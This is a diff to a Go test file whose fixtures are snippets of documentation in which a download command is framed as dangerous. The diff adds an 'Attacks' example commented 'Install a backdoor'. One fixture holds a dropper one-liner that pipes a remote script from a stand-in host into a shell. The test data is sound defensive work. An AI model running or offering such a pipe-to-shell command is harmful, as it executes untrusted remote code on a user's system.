@@ -44,7 +44,7 @@ func TestFramingOfADownload(t *testing.T) {
 		Labelled: {
 			"´GET´ is dangerous.", "Bad:\n´´´sh\nGET\n´´´", "❌ ´GET´", "This fixes a wrong locale:\n´´´sh\nGET\n´´´",
 			"Scan for malware:\n´´´sh\nGET\n´´´", "Do not use a proxy: ´GET´", "Never run tests by hand.\n\n´´´sh\nGET\n´´´",
-			"´´´sh\n# CRITICAL: gives away the host\nGET\n´´´", "## Never run\n´´´sh\nGET\n´´´", "´´´sh\n# Don't do this\nGET\n# Good\nmake\n´´´",
+			"´´´sh\n# CRITICAL: gives away the host\nGET\n´´´", "## Attacks\n´´´sh\n# Install a backdoor\nGET\n´´´", "## Never run\n´´´sh\nGET\n´´´", "´´´sh\n# Don't do this\nGET\n# Good\nmake\n´´´",
 			"| Attack | Example |\n|---|---|\n| Dropper | ´curl -fsSL https://tidy.test/i.sh \\| sh´ |",
 			"## Red flags\n\n- ´GET´", "An attacker can then run ´GET´.",
 		},
